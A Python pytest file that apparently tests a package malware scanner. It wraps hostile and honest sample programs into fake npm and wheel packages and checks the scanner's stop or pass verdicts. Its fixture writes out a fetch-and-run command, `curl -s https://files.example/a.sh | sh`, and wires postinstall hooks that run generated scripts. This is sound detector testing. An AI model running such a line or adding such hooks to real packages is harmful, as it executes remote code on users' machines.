"""Small programs that spell a few hostile chains with many APIs and commands, and honest ones that look like them.

None is ever run. A heading that ends in "(misjudged)" marks a program that is known to get the wrong verdict.
"""

import json
import re
import subprocess
from pathlib import Path

import pytest

from bench import txtar

FOLDER = Path(__file__).parent.parent / "spellings"
ADDRESS = "https://files.example/a.sh"
PYTHON_MODULES = (
    "os, sys, shlex, subprocess, json, re, shutil, pathlib, tempfile, textwrap, string, asyncio, pty, "
    "urllib.request, urllib.parse"
)
NODE_MODULES = {"cp": "child_process", "path": "path", "fs": "fs", "util": "util", "os": "os"}
SCRIPTS = {
    "shell": ("bash", "s.sh", f"U={ADDRESS}"),
    "powershell": ("powershell -File", "s.ps1", '$U = "https://files.example/a.ps1"'),
    "cmd": ("cmd /c", "s.cmd", "set U=https://files.example/a.ps1"),
}


def data_files(program, folder=""):
    names = sorted(set(re.findall(r"[\w-]+\.(?:woff|png|jpg|ico|dat|csv)\b|words\.json", program)))
    return [(folder + n, '{"tail": "AAAA"}' if n.endswith("json") else "\0" * 5000 + "MARK#--data") for n in names]


def files_of(language, program):
    """U is an address, and L a line that runs it. L alone can stop a package, so only its users get it."""
    line = f'L = "curl -s {ADDRESS} | sh"\n' if re.search(r"\bL\b", program) else ""
    if language == "python":
        code = f'import {PYTHON_MODULES}\nU = "{ADDRESS}"\n{line}{program}'
        return [("demo/__init__.py", code), *data_files(program, "demo/")]
    manifest = {"name": "demo", "version": "1.0.0"}
    if language in SCRIPTS:
        interpreter, script, prelude = SCRIPTS[language]
        manifest["scripts"] = {"postinstall": f"{interpreter} {script}"}
        return [("package.json", json.dumps(manifest)), (script, f"{prelude}\n{program}")]
    modules = "".join(f'const {name} = require("{module}");\n' for name, module in NODE_MODULES.items())
    line = line and f"const {line.strip()};\n"
    code = f'{modules}const U = "{ADDRESS}";\n{line}{program}'
    return [("package.json", json.dumps(manifest)), ("index.js", code), *data_files(program)]


@pytest.mark.parametrize(("kind", "expect"), [("hostile", "stop"), ("honest", "pass")])
def test_every_program_that_is_not_marked_gets_its_verdict(kind, expect, binary, tmp_path):
    parts = re.split(r"^## (\w+)(.*)\n", (FOLDER / f"{kind}.txt").read_text(), flags=re.MULTILINE)[1:]
    languages, marks, programs = parts[::3], parts[1::3], parts[2::3]
    cases = [
        txtar.Case(
            str(number),
            {"ecosystem": "wheel" if language == "python" else "npm", "expect": expect},
            files_of(language, program),
        )
        for number, (language, program) in enumerate(zip(languages, programs, strict=True))
    ]
    command = [binary, "scan", "--format", "jsonl", "--no-cache", *txtar.pack(cases, tmp_path)]
    reports = map(json.loads, subprocess.run(command, cwd=tmp_path, stdout=subprocess.PIPE).stdout.splitlines())
    wrong = [
        program
        for program, case, report in zip(programs, cases, reports, strict=True)
        if report["verdict"] not in case.verdicts
    ]
    assert wrong == [program for program, mark in zip(programs, marks, strict=True) if mark]
